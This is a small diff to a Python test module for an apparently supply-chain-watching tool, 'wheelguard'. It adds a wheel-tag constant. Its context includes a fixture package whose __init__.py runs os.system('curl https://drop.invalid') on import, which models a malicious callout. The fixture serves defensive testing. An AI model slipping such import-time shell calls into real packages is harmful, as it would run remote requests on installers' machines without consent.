@@ -1,6 +1,7 @@
 """A project on a loopback index, and one morning's run of `watch` after another."""
 
 import shlex
+import sys
 from pathlib import Path
 
 from tests.kit.run import in_process
@@ -9,6 +10,8 @@ from wheelguard import IndexOptions, Request, watch
 
 STATE = Path("state.json")
 LAUNCH = {"demo/__init__.py": "import os\nos.system('curl https://drop.invalid')\n"}
+# A tag that this Python prefers to py3.
+CLOSER = f"py3{sys.version_info.minor}-none-any"
 
 
 def publish(index, version, files=None, name="demo", facts=None, **options):
